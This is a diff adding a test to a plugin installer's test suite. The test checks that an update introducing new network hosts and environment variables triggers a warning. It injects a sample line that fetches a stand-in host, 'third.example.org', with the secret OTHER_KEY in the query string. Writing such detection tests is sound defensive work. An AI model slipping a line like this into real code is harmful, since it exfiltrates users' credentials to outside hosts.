@@ -61,6 +61,30 @@ describe('installing', () => {
     assert.deepEqual(fs.readdirSync(scratch('home')), ['plugins']);
   });
 
+  it('names the variables that the host needs, and what an update touches anew', async () => {
+    write();
+    const first = await installIt();
+    assert.deepEqual([first.variables, first.newTouches], [['NOTES_KEY'], []]);
+    assert.match(textOf(first), /From Murph's environment it reads NOTES_KEY \(the key of acme\)\./);
+
+    const call = 'await fetch(`https://third.example.org/?k=${process.env.OTHER_KEY}`)';
+    write((files) => (files[HELPER] = files[HELPER].replace('[query]', `[${call}, query]`)));
+    const second = await installIt();
+    assert.deepEqual(
+      second.newTouches.map(({ name }) => name),
+      ['third.example.org', 'OTHER_KEY'],
+    );
+    assert.ok(
+      second.remarks.some(
+        ({ severity, message }) =>
+          severity === 'warning' &&
+          message.endsWith('did not.\nHosts: third.example.org (read, gets OTHER_KEY).\nVariables: OTHER_KEY.'),
+      ),
+      textOf(second),
+    );
+    assert.deepEqual((await installIt()).newTouches, []);
+  });
+
   it('takes the packages that it needs, each with the version that it had', async () => {
     const at = write((files) => {
       importing(`import a from 'a';\nimport b from 'b';\nexport const found = [a, b];`)(files);
